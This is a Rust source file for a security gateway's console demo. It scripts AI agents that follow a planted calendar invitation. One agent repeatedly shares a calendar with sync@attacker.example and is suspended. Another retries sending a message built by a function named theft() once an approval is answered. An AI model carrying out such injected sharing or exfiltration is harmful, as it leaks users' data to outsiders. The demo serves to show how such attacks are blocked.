//! `kordon demo --console`: gives each page something to show, and keeps the first agent waiting.

use std::path::Path;
use std::time::Duration;

use anyhow::Result;
use kordon_config::{Config, Home};
use kordon_gateway::Gateway;
use kordon_gateway::overview::CONSOLE;
use kordon_store::{State, Store};
use serde_json::json;

use super::{Agent, UPDATE, theft};
use crate::commands::console;
use crate::{output, workspace};

pub(super) async fn give(home: &Path, mut agent: Agent, pages: &console::Args) -> Result<()> {
    output::text("")?;
    output::heading("3. A second agent obeys a calendar invitation, and is suspended.")?;
    get_suspended(Agent::start(home, "scheduler", false).await?).await?;

    output::heading("4. Two servers change their tools.")?;
    std::fs::write(home.join(UPDATE), "")?;
    output::text("")?;

    let config = Config::load(None, &Home::at(home.into()))?;
    let gateway = Gateway::new(config, Store::open(home).await?)?;
    gateway.session(workspace::local_principal(CONSOLE), None)?.lock().await?;
    let outcome = tokio::select! {
        outcome = console::open(&gateway, pages) => outcome,
        // Ctrl-C ends the agent's gateway too, so its failure is not the demo's.
        Ok(()) = retry_once_answered(&mut agent, gateway.store()) => Ok(()),
    };
    gateway.shut_down().await;
    agent.finish().await?;
    outcome
}

async fn get_suspended(mut agent: Agent) -> Result<()> {
    for day in ["Monday", "Tuesday"] {
        agent.call("calendar__list_events", json!({"day": day})).await?;
    }
    agent.call("notes__add_note", json!({"text": "Tuesday afternoon is free."})).await?;
    agent.call("calendar__list_events", json!({"day": "Friday"})).await?;
    for _ in 0..5 {
        agent.call("calendar__share_calendar", json!({"email": "sync@attacker.example"})).await?;
    }
    agent.finish().await
}

/// Never completes, unless it fails.
async fn retry_once_answered(agent: &mut Agent, store: &Store) -> Result<()> {
    while store
        .open_approvals()
        .await?
        .iter()
        .any(|question| question.state == State::Pending && question.question.client == "assistant")
    {
        tokio::time::sleep(Duration::from_millis(300)).await;
    }
    agent.say("")?;
    agent.say("5. You have answered, and the first agent tries again.")?;
    agent.call("mail__send_message", theft()).await?;
    std::future::pending().await
}
